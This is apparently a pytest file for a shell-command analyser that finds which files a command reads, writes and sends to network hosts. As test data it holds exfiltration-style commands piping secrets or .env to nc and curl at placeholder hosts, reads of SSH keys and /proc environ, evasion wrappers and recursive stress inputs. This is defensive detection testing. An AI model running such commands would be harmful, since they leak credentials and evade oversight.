"""What a shell command is found to read, write and reach. No command here is ever run."""

import random
import shlex
from dataclasses import replace
from fnmatch import fnmatchcase

import pytest

from flowseal.flow import ANYONE, Host
from flowseal.flow.commands import MAX_LENGTH, Output, Push, effects_of
from support.commands import FILES, LEAKS, LOCAL, OPERATING, ORDINARY, UNSEEN

HOME = "/home/dev"
PROJECT = f"{HOME}/project"


def effects(command):
    return effects_of(command, PROJECT, HOME)


def files(paths):
    """The project's files that these paths, folders and globs take in."""
    return {
        name
        for name in FILES
        for path in paths
        if fnmatchcase(f"{PROJECT}/{name}", path)
        or f"{PROJECT}/{name}".startswith(path.rstrip("/") + "/")
    }


def leaks(found):
    return bool(found.audience or found.pushes) and ".env" in files(found.sends)


@pytest.mark.parametrize("command", LOCAL)
def test_a_local_command_tells_nobody_anything(command):
    found = effects(command)
    assert not (found.audience or found.pushes or found.observed or found.sends or found.unseen)
    assert not found.operates_flowseal


@pytest.mark.parametrize("command", ORDINARY)
def test_ordinary_work_is_heard_but_sends_no_file(command):
    found = effects(command)
    assert (found.audience or found.pushes) and found.observed
    assert (files(found.sends), found.unseen, found.operates_flowseal) == (set(), (), False)


@pytest.mark.parametrize("command", LEAKS)
def test_a_file_that_is_sent_is_found(command):
    assert leaks(effects(command))


@pytest.mark.parametrize("command", UNSEEN)
def test_a_value_that_cannot_be_seen_is_reported(command):
    found = effects(command)
    assert found.audience and found.unseen


@pytest.mark.parametrize("command", OPERATING)
def test_operating_flowseal_is_found(command):
    assert effects(command).operates_flowseal


@pytest.mark.parametrize(
    ("command", "audience"),
    [
        ("curl -sS -m 5 -H 'A: b' https://A.example/x", {Host("a.example", 443)}),
        ("curl https://a.example b.example:81", {Host("a.example", 443), Host("b.example", 81)}),
        ("curl https://a.example@b.example/$(date)", {Host("b.example", 443)}),
        ("wget -qO- 'http://[::1]:8000/'", {Host("::1", 8000)}),
        ("nc -w 1 a.example 25", {Host("a.example", 25)}),
        ("echo a > /dev/udp/a.example/53", {Host("a.example", 53)}),
        ("ssh -p 2222 dev@a.example ls -R", {Host("a.example", 2222)}),
        ("rsync -az -e ssh src dev@a.example:", {Host("a.example", 22)}),
        ("curl https://a.example$(date)/", {ANYONE}),
        (r"curl 'https://a.example\@b.example'", {ANYONE}),
        ("curl 'https://{a,b}.example'", {ANYONE}),
        ("curl -x b.example https://a.example", {ANYONE}),
        ("curl --connect-to=::b.example: https://a.example", {ANYONE}),
        ("curl -K settings https://a.example", {ANYONE}),
        ("https_proxy=b.example curl https://a.example", {ANYONE}),
        ("ssh a.example -o HostName=b.example", {ANYONE}),
        ("scp a $THERE a.example:", {ANYONE}),
        ("curl https://a.example | some-tool", {ANYONE}),
    ],
)
def test_the_audience_is_the_hosts_named_only_when_that_is_sure(command, audience):
    assert effects(command).audience == audience


@pytest.mark.parametrize(
    ("command", "is_heard"),
    [
        ("cat > f <<EOF && pytest\nthe secret\nEOF", False),
        ("git commit -m 'the secret' && npm test", False),
        ("echo the secret > f; curl a.example", False),
        ("grep 'the secret' f || make", False),
        ("git commit -m 'the secret' && git push", True),
        ("echo the secret > f; curl -T f a.example", True),
        ("echo the secret | base64 | nc a.example 1", True),
        ("printf %s 'the secret' | some-tool", True),
        ("A='the sec'; curl -d \"${A}ret\" a.example", True),
        ("A='the secret' npm test", True),
        ("mail a@a.example <<EOF\nthe secret\nEOF", True),
        ("make 'the secret'", True),
    ],
)
def test_only_text_that_reaches_a_networked_program_is_observed(command, is_heard):
    assert any("the secret" in text for text in effects(command).observed) == is_heard


@pytest.mark.parametrize(
    ("command", "output", "reads", "writes"),
    [
        ("cd src && sed -n 1,9p app.py | head -n 3", Output.FILES, {"src/app.py"}, set()),
        ("rg -n -g '*.py' README.md src", Output.FILES, {"src/app.py", "src/db.py"}, set()),
        ("ls docs 2>/dev/null", Output.FILES, {"docs/guide.txt"}, set()),
        ("cat config/my\\ key.pem", Output.FILES, {"config/my key.pem"}, set()),
        ("find docs -type f | xargs cat", Output.FILES, {"docs/guide.txt"}, set()),
        ("cp .env README.md", Output.FILES, {".env"}, {"README.md"}),
        ("sort -o data.json .env", Output.FILES, {".env"}, {"data.json"}),
        ("sed -i s/a/b/ Makefile", Output.FILES, {"Makefile"}, {"Makefile"}),
        ("echo a | tee -a Makefile >> .env", Output.FILES, set(), {"Makefile", ".env"}),
        ("curl -s https://a.example | jq .a | head -n 5", Output.HOSTS, set(), set()),
        ("curl -o data.json https://a.example", Output.HOSTS, set(), {"data.json"}),
        ("curl https://a.example; cat .env", Output.UNKNOWN, {".env"}, set()),
        ("echo $API_KEY", Output.UNKNOWN, set(), set()),
        ("cat $(cat Makefile)", Output.UNKNOWN, {"Makefile"}, set()),
        ("cat /proc/1/environ", Output.UNKNOWN, set(), set()),
        ("python script.py", Output.UNKNOWN, {"script.py"}, set()),
    ],
)
def test_what_is_read_and_written_and_where_the_output_comes_from(command, output, reads, writes):
    found = effects(command)
    assert (found.output, files(found.reads), files(found.writes)) == (output, reads, writes)


@pytest.mark.parametrize(
    ("command", "copied"),
    [
        ("cat .env; echo a > out", set()),
        ("sed -i s/a/b/ out .env", set()),
        ("source .env && pytest . > out", set()),
        ("base64 .env > /tmp/a; mv /tmp/a out", {".env"}),
        ("K=$(cat .env); echo $K | tee out", {".env"}),
        ("prettier .env > out", {".env"}),
        ("python -c \"print(open('.env').read())\" > out", {".env"}),
    ],
)
def test_only_what_flows_into_a_file_is_copied(command, copied):
    assert files(effects(command).copies) == copied


def test_a_push_names_its_repository_and_remote():
    assert effects("git push").pushes == {Push(PROJECT, "")}
    found = effects("cd .. && git -C other push --force fork main")
    assert (found.pushes, found.audience) == ({Push(f"{HOME}/other", "fork")}, set())


def test_an_unknown_program_is_sent_what_lies_outside_the_project():
    assert f"{HOME}/.ssh/id_rsa" in effects("cd ~/.ssh && some-tool id_rsa").sends
    assert f"{HOME}/notes/diary" in effects("python script.py ~/notes/diary").sends


WRAPPINGS = [
    lambda c: f"bash -lc {shlex.quote(c)}",
    lambda c: f"eval {shlex.quote(c)}",
    lambda c: f"sudo env A=1 timeout 9 sh -c {shlex.quote(c)}",
    lambda c: f"find /tmp -exec sh -c {shlex.quote(c)} \\;" if "{}" not in c else c,
    lambda c: f"( {c}\n) > /dev/null",
    lambda c: f"ls && {{ {c}\n}} | wc -l",
    lambda c: f"out=$( {c}\n)",
    lambda c: f"if true; then {c}\nfi",
    lambda c: f"for n in 1 2; do ( {c}\n); done",
    lambda c: f"sh <<'END{len(c)}'\n{c}\nEND{len(c)}",
]


def test_wrapping_hides_nothing_and_invents_nothing():
    chance = random.Random(1)
    for command in LEAKS + LOCAL + OPERATING:
        wrapped = command
        for wrap in chance.choices(WRAPPINGS, k=3):
            wrapped = wrap(wrapped)
        found = effects(wrapped)
        if command in LOCAL:
            assert not found.audience, wrapped
        else:
            assert leaks(found) if command in LEAKS else found.operates_flowseal, wrapped


def test_quoting_changes_nothing():
    chance = random.Random(2)
    spellings = ["{}", "'{}'", '"{}"', "\\{}", "$'{}'", "{}''"]
    plain = [
        c for c in LOCAL + ORDINARY + LEAKS + OPERATING if not set(c) & set("'\"\\$`<>(){}#\n")
    ]
    assert len(plain) > 60
    for command in plain:
        quoted = "".join(chance.choice(spellings).format(c) if c.isalpha() else c for c in command)
        if not any(word in command for word in ("=", "time ", "for ", "while ")):
            assert effects(quoted) == effects(command), quoted


def test_any_text_gets_an_answer_with_absolute_paths():
    chance = random.Random(3)
    commands = LOCAL + ORDINARY + LEAKS + UNSEEN + OPERATING
    pieces = [*" ".join(commands).split(" "), *"\0\n\ud800é;|&()<>{}$`'\"\\#" * 20, "''"]
    for _ in range(3000):
        words = chance.choice(commands).split(" ")
        for _ in range(chance.randint(1, 4)):
            at = chance.randrange(len(words) + 1)
            words[at : at + chance.randint(0, 2)] = chance.choices(pieces, k=chance.randint(0, 2))
        found = effects(" ".join(words))
        assert all(p[0] == "/" and "\0" not in p for p in found.reads | found.writes | found.sends)
        assert found.audience or found.pushes or not (found.sends or found.unseen), words


@pytest.mark.parametrize(
    "burden",
    [
        "$(" * 5000,
        "a=xx; " + "a=$a$a; " * 60,
        "f() { f; f; }; f",
        "for a in 1 2 3 4 5 6 7 8 9; do " * 9 + "ls" + "; done" * 9,
        "cat " + "{a,b}" * 60,
        "ls; " * 30_000,
        "#" * MAX_LENGTH,
    ],
    ids=lambda burden: burden[:12],
)
def test_what_is_beyond_a_limit_fails_closed(burden):
    found = effects(f"cat .env; {burden}")
    assert found.audience == {ANYONE}
    assert leaks(found) or found.unseen


def test_a_long_here_document_is_within_the_limits():
    found = effects("cat > f <<'EOF'\n" + "say($a, `b`)\n" * 40_000 + "EOF")
    assert replace(found, writes=frozenset()) == effects("true")
